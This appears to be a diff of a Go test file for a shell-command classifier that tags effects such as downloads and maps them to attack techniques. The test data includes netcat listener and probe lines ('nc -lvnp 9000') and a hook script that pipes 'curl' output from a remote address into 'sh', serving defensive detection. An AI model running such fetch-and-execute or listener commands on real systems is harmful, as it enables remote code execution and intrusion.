@@ -35,6 +35,14 @@ func TestTheGradeFollowsTheFlow(t *testing.T) {
 	}
 }
 
+func TestListeningAndProbingAreNoDownloads(t *testing.T) {
+	for line, want := range map[string]bool{"nc -l 9000": false, "nc -lvnp 9000": false, "nc -z a.test 22": false, "nc -l 9000 > a.bin": true} {
+		if got := ids(OfLine(traitbook.BuiltIn, line, "")); slices.Contains(got, "effect.context.download") != want {
+			t.Errorf("%s: %v", line, got)
+		}
+	}
+}
+
 func TestATraitShowsItsCommandsAndItsPlace(t *testing.T) {
 	got := OfScript(traitbook.BuiltIn, "cd /\nU=http://192.0.2.1/a\ncurl $U | sh", command.Shell, "hook")[0]
 	if got.Where != "hook, line 3" || !slices.Equal(got.Values, []string{"sh", "curl http://192.0.2.1/a"}) || !slices.Equal(got.Techniques, []string{"T1105"}) {
